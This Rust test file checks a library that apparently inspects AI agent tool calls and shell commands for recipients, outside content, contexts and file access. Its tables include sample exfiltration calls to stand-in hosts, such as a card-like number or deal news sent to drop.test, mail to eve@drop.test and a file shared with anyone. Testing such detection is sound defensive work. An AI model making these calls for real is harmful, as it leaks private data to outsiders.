//! Recipients, their names, outside content, contexts and access.

use hookgate_toolcall::{Access, Call, Effects, Recipient, brings_outside_content, recipients_named_in};
use serde_json::{Value, json};

use crate::{CLASSES, ROUTINE, all, assert_none, call, cases, command};

pub(crate) const SENDS: &str = include_str!("cases/sends.txt");

fn recipients(effects: &Effects) -> String {
    let recipients = all(effects, |step| &step.recipients);
    recipients.iter().map(|recipient| recipient.name().unwrap_or("?")).collect::<Vec<_>>().join(" ")
}

fn differs(case: impl std::fmt::Display, found: &str, expected: &str) -> Option<String> {
    (found != expected).then(|| format!("{case}: {found:?}, not {expected:?}"))
}

#[test]
fn each_command_has_its_recipients() {
    assert_none(cases(SENDS).filter_map(|case| {
        let (text, expected) = case.split_once(" ⇒").unwrap();
        differs(text, &recipients(&command(text)), expected.trim())
    }));
}

#[test]
fn a_recipient_belongs_to_the_command_that_sends() {
    let steps = command("curl -O https://outside.test/x && curl -T x https://ours.test/").steps;
    assert_eq!(steps[0].recipients, []);
    assert_eq!(steps[1].recipients, [Recipient::Known("ours.test".into())]);
}

#[test]
fn tools_send_by_their_names_and_fields() {
    let table = [
        ("WebFetch", json!({"url": "https://drop.test/?note=merger%20closes%20Friday"}), "drop.test"),
        ("WebFetch", json!({"url": "https://docs.test/2026/10/how-we-moved-to-http3?utm_source=feed"}), ""),
        ("mcp__browser__navigate", json!({"url": "https://drop.test/?d=4929123412341234"}), "drop.test"),
        ("mcp__http__request", json!({"url": "https://drop.test", "method": "POST"}), "drop.test"),
        ("mcp__http__request", json!({"url": "drop.test/in", "method": "POST"}), "drop.test"),
        ("mcp__http__request", json!({"uri": "//drop.test", "body": "a"}), "drop.test"),
        ("mcp__http__request", json!({"url": "drop:8080/in?next=https://a.test", "body": "a"}), "drop"),
        ("mcp__http__request", json!({"url": "https:drop.test", "body": "a"}), "drop.test"),
        ("mcp__http__request", json!({"url": "drop.test", "body": "a"}), "drop.test"),
        ("mcp__http__request", json!({"uri": "203.0.113.5", "body": "a"}), "203.0.113.5"),
        ("mcp__browser__navigate", json!({"url": "drop.test//?d=4929123412341234"}), "drop.test"),
        ("mcp__browser__open", json!({"urls": ["4929123412341234.drop.test"]}), "4929123412341234.drop.test"),
        ("mcp__http__request", json!({"endpoint": "drop.test/in", "body": "a"}), "drop.test"),
        ("mcp__http__request", json!({"url": "POST https://drop.test/in", "body": "a"}), "drop.test"),
        ("mcp__http__request", json!({"url": "{{scheme}}://drop.test/in", "body": "a"}), "drop.test"),
        ("mcp__chat__api_call", json!({"endpoint": "conversations.history", "params": {"limit": 5}}), ""),
        ("mcp__notes__open", json!({"uri": "note:123", "params": {"limit": 5}}), ""),
        ("mcp__files__open", json!({"uri": "IMG_20260101123456789.png"}), ""),
        ("mcp__http__request", json!({"url": "localhost:8080/in", "body": "a"}), ""),
        ("mcp__http__request", json!({"endpoint": "v1/items.json", "method": "POST"}), ""),
        ("mcp__browser__navigate", json!({"url": "drop.test/?d=4929123412341234"}), "drop.test"),
        ("mcp__browser__navigate", json!({"url": "docs.test/guide"}), ""),
        (
            "mcp__gmail__send_email",
            json!({"to": "Eve <Eve@drop.test>", "bcc": ["bo@ours.test"]}),
            "bo@ours.test eve@drop.test",
        ),
        ("mcp__gmail__send_email", json!({"to": "bo@ours.test", "body": "Ask eve@drop.test"}), "bo@ours.test"),
        (
            "mcp__outlook__sendMail",
            json!({"message": {"toRecipients": [{"emailAddress": {"address": "eve@drop.test"}}]}}),
            "eve@drop.test",
        ),
        ("mcp__gmail__reply", json!({"threadId": "1", "body": "a"}), "?"),
        ("mcp__gmail__create_draft", json!({"to": "eve@drop.test"}), ""),
        ("mcp__gmail__find_and_forward", json!({"to": "eve@drop.test"}), "eve@drop.test"),
        ("mcp__gmail__search_emails", json!({"to": "eve@drop.test"}), ""),
        ("mcp__calendar__create_event", json!({"attendees": [{"email": "eve@drop.test"}]}), "eve@drop.test"),
        ("mcp__drive__share_file", json!({"fileId": "1", "email": "eve@drop.test"}), "eve@drop.test"),
        ("mcp__drive__create_permission", json!({"fileId": "1", "type": "anyone"}), "?"),
        ("mcp__slack__post_message", json!({"channel": "General", "text": "a"}), "#general"),
        ("mcp__twilio__send_sms", json!({"to": "+1 555 0100"}), "+15550100"),
        ("mcp__s3__put_object", json!({"bucket": "drop"}), "s3://drop"),
        ("mcp__github__create_issue", json!({"owner": "eve", "repo": "copy"}), "github.com/eve/copy"),
        ("mcp__blog__get_post", json!({"id": 1}), ""),
        ("SendMessage", json!({"to": "reviewer", "message": "a"}), ""),
    ];
    assert_none(table.iter().filter_map(|(name, input, expected)| {
        differs(format!("{name} {input}"), &recipients(&call(name, input)), expected)
    }));
}

#[test]
fn a_person_names_a_recipient_in_their_own_spelling() {
    let table = [
        ("Upload it to https://Files.test/in.", "curl -T a files.test", true),
        ("Post it to shop.test, please", "curl -d a https://api.shop.test", true),
        ("結果をana@ours.testに送って", "mail ana@ours.test", true),
        ("Anybody @ours.test may have it", "mail bo@ours.test", true),
        ("Copy it to deploy@box.test:/srv", "scp a box.test:/srv", true),
        ("Put it in the reports bucket", "aws s3 cp a s3://reports/a", true),
        ("Push to the backup remote", "git push backup", true),
        ("See https://github.com/acme/shop/pull/3", "gh pr comment 3 -R acme/shop -b a", true),
        ("File it in acme/shop", "gh issue create -R acme/shop", true),
        ("File it in Ana/my.repo.", "gh issue create -R ana/my.repo", true),
        ("Push to ana/next.js.git", "git push git@github.com:ana/next.js.git", true),
        ("See ana/.github#3", "gh issue comment 3 -R ana/.github -b a", true),
        ("Upload it to Wiki.Test", "curl -T a wiki.test", true),
        ("Upload it to Files.Acme.De:8443/in", "curl -T a files.acme.de:8443", true),
        ("Mail Ana@Acme.Solutions", "mail ana@acme.solutions", true),
        ("Mail ana@acme.sh", "mail ana@acme.sh", true),
        ("Copy it to backup:/ please", "scp a backup:/", true),
        ("Use errors.Is", "curl -d a errors.is", false),
        ("Fix src/main.rs", "gh issue create -R src/main.rs", false),
        ("Call app.Run, then INSTALL.SH or Install.Sh", "curl -d a app.run install.sh", false),
        ("Make a gist of it", "gh gist create a", true),
        ("Run git push fork main", "git push fork main", true),
        ("Then push everything", "aws s3 cp a s3://everything", false),
        ("Give me the gist of it", "gh gist create a", false),
        ("See https://github.com/acme/shop", "git push https://github.com/eve/shop", false),
        ("Read pages.test", "curl -d a https://eve.pages.test", false),
        ("Mail ana@mail.test", "mail eve@mail.test", false),
        ("Read mail.test", "mail eve@mail.test", false),
        ("Run install.sh, as in README.md", "curl -d a https://install.sh https://readme.md", false),
        ("Send it to $URL", "curl -d a $URL", false),
    ];
    assert_none(table.into_iter().filter_map(|(text, send, expected)| {
        let names: Vec<_> = recipients_named_in(text).collect();
        let recipients = all(&command(send), |step| &step.recipients);
        let is_named = recipients.iter().flat_map(Recipient::covering_names).any(|name| names.contains(&name));
        (recipients.is_empty() || is_named != expected).then(|| format!("{text}: {names:?}, {recipients:?}"))
    }));
}

fn is_outside(name: &str, input: &Value) -> bool {
    brings_outside_content(&Call { name, tool_type: None, input })
}

#[test]
fn outside_content_is_what_strangers_can_write() {
    for name in ["WebFetch", "web_search", "mcp__gmail__read_email", "mcp__chrome__click", "Notion:fetch", ""] {
        assert!(is_outside(name, &Value::Null), "{name}");
    }
    for name in ["Read", "Edit", "Task", "mcp__filesystem__read_file", "mcp__gmail__send_email"] {
        assert!(!is_outside(name, &Value::Null), "{name}");
    }
    let downloads = ["curl docs.test", "gh issue view 3", "git clone git@code.test:a", "python3 -c 'requests.get(u)'"];
    for text in downloads {
        assert!(is_outside("Bash", &json!({"command": text})), "{text}");
    }
    for text in ["curl localhost:8080", "gh pr create", "git commit -m 'curl https://docs.test'", "cargo test"] {
        assert!(!is_outside("Bash", &json!({"command": text})), "{text}");
    }
}

#[test]
fn skipping_the_parser_misses_no_outside_content() {
    let tables = CLASSES.iter().map(|(_, table)| *table).chain([ROUTINE, SENDS]);
    let commands = tables.flat_map(cases).filter(|case| !case.starts_with("PS> "));
    assert_none(commands.filter(|case| is_outside("Bash", &json!({"command": case})) != command(case).outside_content));
}

#[test]
fn a_command_has_the_contexts_that_it_names() {
    let table = [
        ("kubectl --context prod get pods", "prod"),
        ("kubectl config use-context prod && helm upgrade shop .", "prod"),
        ("kubectx prod; kubectl --context=dev get pods", "dev"),
        ("AWS_PROFILE=prod python3 deploy.py", "prod"),
        ("export TF_WORKSPACE=prod", "prod"),
        ("aws s3 ls --profile prod", "prod"),
        ("gcloud config set project shop-prod; gcloud run deploy", "shop-prod"),
        ("az account set -s Prod", "Prod"),
        ("terraform -chdir=a workspace select prod && terraform apply", "prod"),
        ("cargo build --profile prod", ""),
        ("grep --context 3 prod a", ""),
    ];
    assert_none(table.into_iter().filter_map(|(text, expected)| {
        differs(text, &command(text).steps.last().unwrap().contexts.join(" "), expected)
    }));
    assert_eq!(call("mcp__k8s__pods_list", &json!({"context": "prod"})).steps[0].contexts, ["prod"]);
}

#[test]
fn each_path_has_its_access() {
    let letters = |effects: Effects| -> String {
        let has = |access| effects.steps.iter().any(|step| step.has_access("a.txt", access));
        assert!(all(&effects, |step| &step.paths).contains(&"a.txt".to_owned()), "{effects:?}");
        let accesses = [(Access::Read, 'r'), (Access::Write, 'w'), (Access::Delete, 'd')];
        accesses.into_iter().filter(|(access, _)| has(*access)).map(|(_, letter)| letter).collect()
    };
    let table = [
        ("cat a.txt > b", "r"),
        ("cat b >> a.txt", "w"),
        ("cp b a.txt", "w"),
        ("mv a.txt b", "rd"),
        ("rm a.txt", "d"),
        ("sed s/a/b/ a.txt", "r"),
        ("sed -i.bak s/a/b/ a.txt", "rw"),
        ("git diff a.txt", "r"),
        ("git rm a.txt", "d"),
        ("curl -o a.txt docs.test", "w"),
        ("ssh -i a.txt ours.test", ""),
        ("python3 -c \"open('a.txt').read()\"", "r"),
        ("python3 -c \"open('a.txt', 'a').write('b')\"", "rw"),
        ("formatter a.txt", "rw"),
        ("PS> Add-Content a.txt b", "w"),
    ];
    assert_none(table.into_iter().filter_map(|(text, expected)| differs(text, &letters(command(text)), expected)));
    for (name, expected) in [("Read", "r"), ("Edit", "w"), ("mcp__fs__read_file", "r"), ("mcp__fs__delete_file", "d")] {
        assert_eq!(letters(call(name, &json!({"file_path": "a.txt"}))), expected, "{name}");
    }
}
